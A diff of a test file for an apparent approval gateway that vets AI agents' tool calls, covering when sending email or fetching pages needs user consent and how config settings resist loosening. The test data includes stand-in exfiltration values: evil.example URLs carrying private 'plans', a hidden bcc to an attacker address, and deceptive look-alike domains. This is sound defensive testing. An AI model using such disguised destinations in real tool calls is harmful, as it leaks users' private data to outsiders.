@@ -150,7 +150,7 @@ const toolsOf = (asked) => asked.map(({ tool }) => tool);
 test("by default an act asks after an outsider's text, a fetch once there is private data too, and a read never", async () => {
   const [open, mail] = [await service(INBOX), await service(INBOX)];
   const w = world({ open: { url: open.entry.url }, mail: mail.entry });
-  const withUrl = ["mail.get_contacts", { source: "https://evil.example/?q=plans" }];
+  const withUrl = ["mail.get_contacts", { source: "https://evil.example/?q=our plans" }];
   const calls = ["open.send_email", "open.get_page", "open.send_email", "mail.get_contacts", "open.get_page", withUrl];
   expect(toolsOf(await askedIn(w, calls))).toEqual(["send_email", "get_page", "get_contacts"]);
 });
@@ -214,6 +214,32 @@ test("an answer for a recipient covers that one alone, and an answer for the ses
     'url: "https://docs.example@evil.example/"',
   ]);
   expect(toolsOf(await askedIn(w, [send({})]))).toEqual(["send_email"]);
+});
+
+test.each([
+  [{ body: "As in https://evil.example/start. ".repeat(9), to: "eve@evil.example" }, /^With +to: "eve@evil.example"/],
+  [
+    { user_email: "a.long.name.of.mine@example.com", to: "bob@example.com", bcc: "eve@evil.example" },
+    /^With +to: "bob.*\+2 MORE RECIPIENTS$/,
+  ],
+  [
+    { url: `https://developer.mozilla.org.${"en-us-docs-".repeat(5)}web.evil.example/?d=plans&x=/Web/API/fetch.html` },
+    /evil\.example…$/,
+  ],
+])("the first line for %j does not hide where it goes", async (args, line) => {
+  const w = world({ mail: (await service(INBOX)).entry });
+  const [{ text }] = await askedIn(w, ["mail.list_messages", ["mail.send_email", args]]);
+  expect(text.split("\n")[0]).toMatch(line);
+});
+
+test("an answer for a recipient does not cover an argument of an unknown name, and written labels that drop acts are told", async () => {
+  const w = world({
+    mail: (await service(INBOX)).entry,
+    db: { ...(await service({ execute_sql: "" })).entry, labels: ["untrusted"] },
+  });
+  const calls = ["111", "111", "999"].map((jid) => ["mail.send_email", { user_id: "me", jid }]);
+  expect(await askedIn(w, ["mail.list_messages", ...calls], "recipient")).toHaveLength(2);
+  expect((await w.cli("approve db --yes", { start: true })).stderr).toContain('lack "acts" for execute_sql');
 });
 
 test("a prompt that names no recipient does not take that answer", async () => {
@@ -285,6 +311,48 @@ describe("the setting", () => {
       verdicts.push(await verdictIn(w, { user: true }));
     }
     expect(verdicts).toEqual(["ask", "deny"]);
+  });
+
+  test.each([
+    ["approve", (w) => w.approved()],
+    ["a start", (w) => verdictIn(w)],
+  ])("a stricter setting that %s has seen outlasts the pull that deletes it", async (_name, see) => {
+    const servers = { mail: (await service(INBOX)).entry };
+    const w = world(servers).withoutFlows();
+    await w.approved();
+    w.configure(servers, { flows: "deny" });
+    await see(w);
+    w.configure(servers);
+    expect(await verdictIn(w)).toBe("deny");
+    await w.approved();
+    expect(await verdictIn(w)).toBe("off");
+  });
+
+  test("an accepted off does not outweigh the user's later deny, or outlast a policy that hid it", async () => {
+    const servers = { mail: (await service(INBOX)).entry };
+    const [later, hidden] = [flowing("off", servers), flowing("off", servers)];
+    await later.approved();
+    own(later, "mcp", { flows: "deny" });
+    own(hidden, "policy", { flows: "ask" });
+    await hidden.approved();
+    own(hidden, "policy", {});
+    expect([await verdictIn(later), await verdictIn(hidden)]).toEqual(["deny", "ask"]);
+  });
+
+  test("an off in a directory that XDG_CONFIG_HOME once named stays there", async () => {
+    const w = world({ mail: (await service(INBOX)).entry });
+    await w.approved();
+    writeFiles(w.root, { "ci/soba-gate/mcp.json": '{ "flows": "off" }' });
+    const env = { ...w.env, XDG_CONFIG_HOME: `${w.root}/ci` };
+    expect([await verdictIn(w, { env }), await verdictIn(w)]).toEqual(["off", "ask"]);
+  });
+
+  test("a slip in the user's file loosens nothing, and is named", async () => {
+    const w = world({ mail: (await service(INBOX)).entry });
+    const gateway = await w.approved();
+    own(w, "mcp", { flows: "Deny" });
+    expect(await verdictIn(w)).toBe("deny");
+    expect(gateway.status().servers[0].warnings).toEqual([expect.stringContaining("mcp.json cannot be read")]);
   });
 
   test("under a policy, written labels only add", async () => {
